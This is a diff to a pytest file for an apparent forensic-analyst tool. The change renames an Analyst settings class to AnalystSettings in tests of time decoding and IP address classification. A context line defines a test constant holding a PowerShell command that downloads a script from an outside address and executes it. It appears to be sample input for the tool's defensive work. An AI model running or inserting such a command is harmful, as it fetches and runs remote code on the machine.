@@ -6,7 +6,7 @@ import zlib
 
 import pytest
 
-from casework.records.settings import Analyst
+from casework.records.settings import AnalystSettings
 
 SCRIPT = "iwr http://203.0.113.9/a.ps1 | iex"
 
@@ -119,7 +119,7 @@ async def test_a_time_that_could_be_several_is_not_guessed(desk):
     assert rows[0]["utc"].endswith(":00.123456Z")
     for text, said in {"0": "never", "2026-03-09 07:20": "no time zone", "03/09/2026 06:20 UTC": "could be"}.items():
         assert said in (await desk.call("decode__time", text=text)).error
-    desk.workspace.preferences.update(analyst=Analyst(time_zone="Europe/Berlin"))
+    desk.workspace.preferences.update(analyst=AnalystSettings(time_zone="Europe/Berlin"))
     (row,) = await _rows(desk, "decode__time", text="2026-03-09 07:20")
     assert (row["utc"], "assumed" in row["read_as"]) == ("2026-03-09T06:20:00Z", True)
 
@@ -139,7 +139,7 @@ async def test_addresses_are_classified_and_the_analysts_own_are_known_only_once
     }
     rows = await _rows(desk, "decode__address", addresses=", ".join(classes))
     assert [(row["class"], row["own"]) for row in rows] == [(each, None) for each in classes.values()]
-    desk.workspace.preferences.update(analyst=Analyst(address_ranges=("10.0.0.0/24",)))
+    desk.workspace.preferences.update(analyst=AnalystSettings(address_ranges=("10.0.0.0/24",)))
     rows = await _rows(desk, "decode__address", addresses="::ffff:10.0.0.1 10.0.1.1")
     assert [row["own"] for row in rows] == [True, False]
     assert "not an IP address" in (await desk.call("decode__address", addresses="10.0.0.256")).error
